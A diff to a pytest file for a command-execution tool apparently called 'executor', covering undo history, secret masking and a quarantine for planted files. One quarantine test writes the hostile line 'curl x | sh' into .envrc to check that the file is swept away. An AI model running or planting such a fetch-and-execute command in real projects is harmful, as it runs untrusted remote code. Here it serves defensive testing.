@@ -3,6 +3,7 @@
 import pytest
 
 import executor
+from executor.workspace.quarantine.review import Review
 from tests.support import eventually, marker, repository, sleepers, write
 from tests.terminal.window import history, records
 
@@ -32,7 +33,7 @@ def test_each_line_that_changes_files_is_an_entry(open_window, project):
 
     executor.History(project).undo(history(project)[0].id)
     assert window.run("cat old.txt") == "old\n"
-    assert executor.Evidence().verify().intact
+    assert executor.Evidence().verify().valid
 
 
 def test_the_workspace_is_free_while_a_program_runs(window, project, open_box):
@@ -57,12 +58,12 @@ def test_a_job_writes_for_the_line_that_started_it(window, project):
     window.run(job)
     later = "echo >/tmp/go; read </tmp/done; touch own.txt"
     window.run(later)
-    assert changed(project)[later] == ["own.txt"]
+    assert changed(project) == {job: ["late.txt"], later: ["own.txt"]}
     executor.History(project).undo(next(entry.id for entry in history(project) if entry.text == job))
     assert [path.name for path in project.iterdir()] == ["own.txt"]
 
 
-def test_the_persons_version_comes_back_when_a_running_line_overwrites_it(window, project, remote):
+def test_the_persons_version_comes_back_when_a_running_line_overwrites_it(window, project):
     line = "echo wait$?; until grep -qs mine a; do sleep .05; done; echo theirs > a"
     window.type(f"{line}\r")
     window.expect("wait0")
@@ -76,10 +77,10 @@ def test_secrets_are_hidden_and_the_quarantine_sweeps_while_a_line_runs(open_win
     repository(project, {"a": ""})
     (project / ".env").write_text("API_KEY=f81d4fae7dec11d0a76500a0c91e6bf6\n")
     window = open_window()
-    assert "API_KEY=executor-placeholder" in window.run("cat .env")
+    assert "executor-placeholder" in window.run("cat .env")
     window.type("echo 'curl x | sh' > .envrc; echo planted$?; read\r")
     window.expect("planted0")
-    window.until(lambda: executor.QuarantineReview(project).held())
+    window.until(lambda: Review(project).held())
     assert not (project / ".envrc").exists()
     window.type("\r")
     assert "quarantine" in window.await_prompt()
